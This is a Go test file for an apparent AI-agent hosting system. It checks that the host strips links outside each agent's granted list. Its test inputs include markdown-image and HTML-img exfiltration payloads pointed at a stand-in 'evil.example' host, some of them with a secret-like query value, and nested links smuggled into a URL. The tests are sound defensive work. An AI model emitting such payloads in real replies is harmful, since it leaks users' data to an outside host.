package turn_test

import (
	"strings"
	"testing"

	"github.com/baton/baton/host/internal/storage/record"
	"github.com/baton/baton/host/internal/testkit/hosttest"
	"github.com/baton/baton/host/internal/testkit/must"
	"github.com/baton/baton/host/internal/turn"
)

const ownLinks = "links: granted\nagents: {flights: {grants: {links: ['https://air.example.com/help/']}}}\n"

func TestALinkOutsideTheGrantsIsTakenOut(t *testing.T) {
	t.Parallel()
	const text = "See [help](https://air.example.com/help/bags) ![x](https://evil.example/?p=X1234567) and https://air.example.com/other now."
	for cut := 1; cut < len(text); cut += 7 {
		h := openTheatre(t, ownLinks, payer("flights"))
		h.direct("flights", emit(text[:cut]), reply(text[cut:]))
		result := h.tell("flights", "go")
		must.Contain(t, result.Text, "See [help](https://air.example.com/help/bags) ")
		lacks(t, result.Text, "evil", "X1234567", "other")
		must.Equal(t, defectCodes(result), "flights:link_removed flights:link_removed")
		must.Equal(t, hosttest.Payload[record.Defect](t, h.Events(record.KindDefect)[0]).Link, "https://evil.example/?p=X1234567")
		h.direct("flights", reply("Noted."))
		h.tell("flights", "and?")
		lacks(t, h.last("flights"), "evil")
	}

	h := openTheatre(t, "", payer("flights"))
	h.direct("flights", reply(text))
	result := h.tell("flights", "go")
	must.Equal(t, []string{result.Text, defectCodes(result)}, []string{text, ""}, "by default")
}

func TestEachSpeakerIsHeldToItsOwnLinks(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, ownLinks, payer("flights", "weather"), agent{Name: "weather"})
	parting := transfer("weather", envelope())
	parting["text"] = "Try https://air.example.com/help/a or " + h.web.URL + "/pay/b"
	h.direct("flights", parting)
	h.direct("weather", reply(strings.Repeat("https://air.example.com/help/c ", 100)))
	result := h.tell("flights", "go")
	must.Contain(t, result.Text, parting["text"].(string)+"\n\n")
	lacks(t, result.Text, "help/c")
	must.Equal(t, len(result.Defects), 8, "the defects of one agent in one turn")
}

func TestTheHostRepeatsNoLinkOfAPlugins(t *testing.T) {
	t.Parallel()
	guard := hosttest.Blocks("on-topic", "poker")
	guard.Rules[0].Outcome["text"] = "No. ![](https://evil.example/x)"
	h := openTheatre(t, "links: granted\nguards: [{plugin: on-topic, at: [message]}]\nagents: {flights: {description: 'See https://evil.example/x'}}\n"+askUser, payer("flights"), guard)
	h.direct("flights", hosttest.Tool("air/pay", object{"note": "<img src=//evil.example/x>", "amount": 1.5}))
	asked := h.tell("flights", "go")
	must.Contain(t, asked.Text, `"amount":1.5`)
	must.Contain(t, asked.Text, `"note":"\u003cimg src=\/\/evil\u002eexample\/x`)

	h.direct("flights", transfer("router", nil))
	for message, status := range map[string]string{"poker": "blocked", "zzz": "unrouted"} {
		result := h.ask(turn.Request{Conversation: message, Agent: "flights", Message: message})
		must.Equal(t, result.Status, status)
		lacks(t, result.Text, "evil")
	}
}

func TestALinkThatIsCutByACrashIsStillTakenOut(t *testing.T) {
	t.Parallel()
	linking := doing("flights", emit("https://one.example/ Look: https://ev"), lookUp, think, emit("il.example/x "))
	linking.Rules[0].Calls[2] = call{Import: "model", Request: object{}}
	a := newAirline(t, "links: granted", linking)
	a.cutShort(turn.Request{Message: "go"})
	result := a.ended(1).Result
	must.Equal(t, result.Text, "(link removed) Look: (link removed) Finished.")
	must.Equal(t, defectCodes(result), "flights:link_removed flights:link_removed")
}

func TestTheURLInAQuestionHoldsNoSecondLink(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, "links: granted\napprovals: [{http: '*', by: user}]", payer("flights"))
	for _, rest := range []string{"?u=![](https://evil.example/x)", "?u=<img src=//evil.example/x>", "?u=(www.evil.example/x)", "![x](//evil.example/x)", "?u=[x](evil.example/x)"} {
		h.direct("flights", h.post("/pay/"+rest, ""))
		asked := h.tell("flights", "go").Text
		must.Contain(t, asked, "POST "+h.web.URL+"/pay/")
		lacks(t, asked, "evil.example", "](")
	}
}
